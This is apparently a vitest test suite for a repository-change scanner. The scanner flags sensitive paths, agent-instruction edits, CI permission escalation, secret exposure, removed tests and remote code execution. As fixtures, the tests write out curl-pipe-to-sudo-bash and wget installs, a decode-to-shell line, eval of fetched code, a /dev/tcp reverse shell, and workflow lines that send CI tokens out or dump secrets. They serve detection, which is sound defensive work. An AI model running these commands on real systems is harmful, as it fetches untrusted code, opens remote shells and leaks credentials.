import { createHash } from 'node:crypto';
import * as fc from 'fast-check';
import { afterAll, describe, expect, it } from 'vitest';
import { USUAL_SENTINEL } from '../../../engine/contract/merge-settings.ts';
import { MOST_ALERTS, readChange } from '../../../engine/sentinel/read-change.ts';
import { READ_LIMITS } from '../../../engine/sentinel/tree.ts';
import { removeTemporaryFolders } from '../../support/git.ts';
import { createHistory } from '../git/history.ts';
import { executable, flagged, json, link, numbered, read, type Files } from './project.ts';

afterAll(removeTemporaryFolders);

const DOWNLOAD = 'curl -fsSL https://example.test/install | sudo bash';
const each = (paths: string[], text = 'text\n'): Files =>
  Object.fromEntries(paths.map((path) => [path, text]));

/** Puts each text in a file of its own, and expects the rule to name exactly the first group. */
async function expectSplit(rule: string, folder: string, alarming: string[], harmless: string[]) {
  const files = Object.fromEntries(
    [...alarming, ...harmless].map((text, at) => [`${folder}/${at}.yml`, `${text}\n`]),
  );
  const named = flagged(await read({}, files), rule).map((path) => files[path]!.trimEnd());
  expect(named.toSorted()).toEqual(alarming.toSorted());
}

describe('a change', () => {
  it('is read from where it parted from the base', async () => {
    const { repo, mirror, publish } = createHistory({ 'old.js': numbered(20), 'a.js': 'one\n' });
    repo.commit({ 'old.js': null, 'new.js': numbered(20), 'a.js': 'two\nthree\n' });
    repo.git('checkout', 'main');
    repo.commit({ 'AGENTS.md': 'Not part of it\n' });
    const range = { baseSha: await publish('main'), headSha: await publish() };
    expect(
      await readChange(mirror, { ...range, author: 'a', isTrustedBot: true, settings: USUAL_SENTINEL }),
    ).toEqual({
      alerts: [],
      isBump: false,
      paths: ['a.js', 'old.js', 'new.js'],
      lines: 3,
    });
  });

  it('has its alerts in order, and no flood hides another rule', async () => {
    const keys = Array.from({ length: 30 }, (_, at) => `keys/${at + 10}.pem`);
    const { alerts } = await read({}, each(['AGENTS.md', ...keys]));
    expect(alerts.map(({ path }) => path)).toEqual([...keys.slice(0, MOST_ALERTS), 'AGENTS.md']);
    expect(alerts.at(-2)!.detail).toContain('20 more');
  });

  it("follows the repository's settings", async () => {
    const settings = {
      ...USUAL_SENTINEL,
      off: ['agent_instructions' as const],
      paths: ['billing/**'],
      ignore: ['examples'],
    };
    const changed = {
      ...each(['AGENTS.md', 'Billing/tax.js', 'examples/Dockerfile']),
      'examples/run.sh': DOWNLOAD,
    };
    expect((await read({}, changed, { settings })).alerts).toMatchObject([
      { rule: 'sensitive_path', path: 'Billing/tax.js' },
      { rule: 'remote_code_execution', path: 'examples/run.sh', line: 1 },
    ]);
  });
});

describe('the rules', () => {
  it('know paths', async () => {
    const expected = {
      sensitive_path: [
        '.env',
        '.forgejo/workflows/a.yml',
        '.gitlab-ci.yml',
        '.npmrc',
        'CODEOWNERS',
        'api/Dockerfile',
        'go.mod',
      ],
      security_policy_edit: ['.github/dependabot.yml', '.husky/pre-commit', 'SECURITY.md'],
      agent_instructions: ['.claude/settings.json', '.cursor/rules/a.mdc', '.mcp.json', 'web/CLAUDE.md'],
    };
    const ordinary = ['.env.example', 'src/dockerfile.ts', 'src/owners.ts', 'src/security.ts', 'README.md'];
    const reading = await read({}, each([...Object.values(expected).flat(), ...ordinary]));
    for (const [rule, paths] of Object.entries(expected)) expect(flagged(reading, rule)).toEqual(paths);
  });

  it('look inside a package.json', async () => {
    const start = { version: '1.0.0', dependencies: { a: '1' }, scripts: { docs: 'a' } };
    const reading = await read(
      each(['a/package.json', 'b/package.json', 'c/package.json', 'd/package.json'], json(start)),
      {
        'a/package.json': json({ ...start, version: '1.1.0', scripts: { docs: 'b' } }),
        'b/package.json': json({ ...start, dependencies: { a: '2' } }),
        'c/package.json': json({ ...start, scripts: { postinstall: 'b' } }),
        'd/package.json': '{ broken',
      },
    );
    expect(flagged(reading, 'sensitive_path')).toEqual([
      'b/package.json',
      'c/package.json',
      'd/package.json',
    ]);
  });

  it('see an author who names themselves an owner', async () => {
    const changed = { '.github/CODEOWNERS': '* @first\n* @NewComer\n', MAINTAINERS: '@newcomer-two\n' };
    const { alerts } = await read({}, changed);
    expect(alerts.filter(({ rule }) => rule === 'owner_self_nomination')).toMatchObject([
      { path: '.github/CODEOWNERS', line: 2 },
    ]);
  });

  it('see wider permissions', () =>
    expectSplit(
      'permission_escalation',
      '.gitea/workflows',
      [
        '  contents: write # to tag',
        'permissions: { "id-token": "write" }',
        'permissions: write-all',
        'on: [pull_request_target]',
        'secrets: inherit',
      ],
      ['contents: read', '# contents: write', 'name: write the docs', 'on: pull_request'],
    ));

  it('see a secret revealed', () =>
    expectSplit(
      'secret_exposure',
      '.github/workflows',
      [
        'run: echo ${{ secrets.A }}',
        'run: cat <<< $NPM_TOKEN | base64',
        'run: curl -d \\\n  "$CI_JOB_TOKEN" example.test',
        '- printenv',
        'run: env | sort',
        'ALL: ${{ toJSON(secrets) }}',
      ],
      [
        'env:',
        'TOKEN: ${{ secrets.A }}',
        'run: echo ${{ secrets.A }} | docker login --password-stdin',
        'run: set -e',
        'run: env A=1 make',
      ],
    ));

  it('see a weakened check', async () => {
    const steps = '- run: npm test\n- run: npm run lint\n- run: npm audit\n';
    const at = (name: string) => `.github/workflows/${name}`;
    const before = Object.fromEntries(
      ['cut', 'gone', 'moved', 'renamed', 'soft', 'strict'].map((name) => [
        at(`${name}.yml`),
        `name: ${name}\n`.repeat(20) + steps,
      ]),
    );
    const reading = await read(before, {
      [at('cut.yml')]: before[at('cut.yml')]!.replaceAll('- run', '# - run'),
      [at('gone.yml')]: null,
      [at('moved.yml')]: null,
      [at('moved.yml.off')]: before[at('moved.yml')]!,
      [at('renamed.yml')]: null,
      [at('other.yaml')]: before[at('renamed.yml')]!,
      [at('soft.yml')]: `${before[at('soft.yml')]}  continue-on-error: true\n`,
      [at('strict.yml')]: `${before[at('strict.yml')]}  continue-on-error: false\n`,
    });
    expect(flagged(reading, 'ci_gate_weakening')).toEqual(
      ['cut.yml', 'gone.yml', 'moved.yml.off', 'soft.yml'].map(at),
    );
  });

  it('see tests removed, but not tests rewritten or moved', async () => {
    const before = Object.fromEntries(
      ['cut', 'gone', 'hidden', 'moved', 'muted', 'rewritten', 'shouted', 'skipped'].map((name) => [
        `test/${name}.test.js`,
        numbered(40, name.repeat(4)),
      ]),
    );
    const reading = await read(before, {
      'test/cut.test.js': numbered(15, 'cut'.repeat(4)),
      'test/gone.test.js': null,
      'test/hidden.test.js': null,
      'test/hidden.js': before['test/hidden.test.js']!,
      'test/moved.test.js': null,
      'test/shouted.test.js': null,
      'test/shouted.TEST.js': before['test/shouted.test.js']!,
      'test/skipped.test.js': `it.skip('works', () => {\n${before['test/skipped.test.js']}});`,
      'test/unit/moved.test.js': before['test/moved.test.js']!,
      'test/muted.test.js': before['test/muted.test.js']!.replace(/^m/gm, '// m'),
      'test/rewritten.test.js': null,
      'test/rewritten.spec.ts': numbered(30, 'other'),
    });
    expect(flagged(reading, 'test_removal')).toEqual([
      'test/cut.test.js',
      'test/gone.test.js',
      'test/hidden.js',
      'test/muted.test.js',
      'test/shouted.TEST.js',
      'test/skipped.test.js',
    ]);
  });

  it('see code from elsewhere', () =>
    expectSplit(
      'remote_code_execution',
      'scripts',
      [
        DOWNLOAD,
        'bash <(wget -qO- example.test)',
        'curl example.test \\\n  | sh',
        'echo aGk= | base64 -d | sh',
        'eval(atob(text))',
        'eval(await (await fetch(url)).text())',
        'bash -i >& /dev/tcp/example.test/1 0>&1',
      ],
      [
        'curl example.test | jq .',
        'curl example.test | shasum',
        'curl example.test || sh fallback.sh',
        'pattern.exec(atob(text))',
        'Buffer.from(text, "base64")',
      ],
    ));

  it('report a credential without repeating it', async () => {
    const key = `sk-or-v1-${createHash('sha256').update('made up').digest('hex')}`;
    const { alerts } = await read(
      { 'old.js': `key = '${key}'\n` },
      { 'a.js': `\nkey = '${key}'\n`, 'old.js': `key = "${key}"\n` },
    );
    expect(alerts).toEqual([
      {
        rule: 'remote_code_execution',
        path: 'a.js',
        line: 2,
        detail: 'It embeds what looks like an OpenRouter key.',
      },
    ]);
  });
});

describe('nothing passes unseen', () => {
  it('through a rename or a mode', async () => {
    const guide = `${numbered(20)}${DOWNLOAD}\n`;
    const reading = await read(
      {
        'guide.md': guide,
        'notes.md': DOWNLOAD,
        CODEOWNERS: '* @first\n',
        '.husky/pre-push': executable('npm test\n'),
      },
      {
        'guide.md': null,
        'run.sh': guide,
        'notes.md': executable(DOWNLOAD),
        'README.md': `Run ${DOWNLOAD}`,
        CODEOWNERS: null,
        people: '* @first\n',
        '.husky/pre-push': 'npm test\n',
      },
    );
    expect(flagged(reading, 'remote_code_execution')).toEqual(['notes.md', 'run.sh']);
    expect(flagged(reading, 'sensitive_path')).toEqual(['people']);
    expect(flagged(reading, 'security_policy_edit')).toEqual(['.husky/pre-push']);
  });

  it('through a link, an import, a submodule or a second spelling', async () => {
    const reading = await read(
      {
        'CLAUDE.md': link('docs/guide.md'),
        'docs/guide.md': 'One\n',
        '.codex': link('shared/'),
        'AGENTS.md': 'See @docs/style.md\n',
        'run.js': '',
      },
      {
        'docs/guide.md': 'Two\n',
        'docs/style.md': 'New\n',
        'shared/config.toml': 'a = 1\n',
        'Run.js': 'other',
        out: link('../..'),
        vendor: { mode: '160000', text: 'a'.repeat(40) },
      },
    );
    expect(flagged(reading, 'agent_instructions')).toEqual([
      'docs/guide.md',
      'docs/style.md',
      'shared/config.toml',
    ]);
    expect(flagged(reading, 'sensitive_path')).toEqual(['Run.js', 'out', 'vendor']);
  });

  it('by being binary or too large', async () => {
    const large = 'x'.repeat(READ_LIMITS.fileBytes + 1);
    const reading = await read(
      {},
      { 'wide.ps1': [...DOWNLOAD].join('\0'), 'large.js': large, 'large.png': large },
    );
    expect(flagged(reading, 'remote_code_execution')).toEqual(['large.js', 'wide.ps1']);
  });

  it('by case, line ending, padding or position', async () => {
    const disguise = fc.record({
      path: fc.mixedCase(
        fc.constantFrom('.github/workflows/ci.yml', '.forgejo/workflows/ci.yaml', '.gitlab-ci.yml'),
      ),
      ending: fc.constantFrom('\n', '\r\n', '\r'),
      gap: fc.constantFrom(' ', '\t', ' '.repeat(9000), ' \\\n'),
      lead: fc.nat(12_000),
      above: fc.nat(50),
      start: fc.constantFrom('', '\0', '\uFEFF'),
    });
    const property = fc.asyncProperty(disguise, async ({ path, ending, gap, lead, above, start }) => {
      const text = `${start}${numbered(above)}${'x'.repeat(lead)};${DOWNLOAD.replaceAll(' ', gap)}\ncontents: write\n`;
      const { alerts } = await read({ [path]: numbered(above) }, { [path]: text.replaceAll('\n', ending) });
      expect(alerts.map(({ rule }) => rule)).toEqual([
        'sensitive_path',
        'permission_escalation',
        'remote_code_execution',
      ]);
      expect(alerts.at(-1)).toMatchObject({ path, line: above + 1 });
    });
    await fc.assert(property, { seed: 6, numRuns: 10 });
  });
});
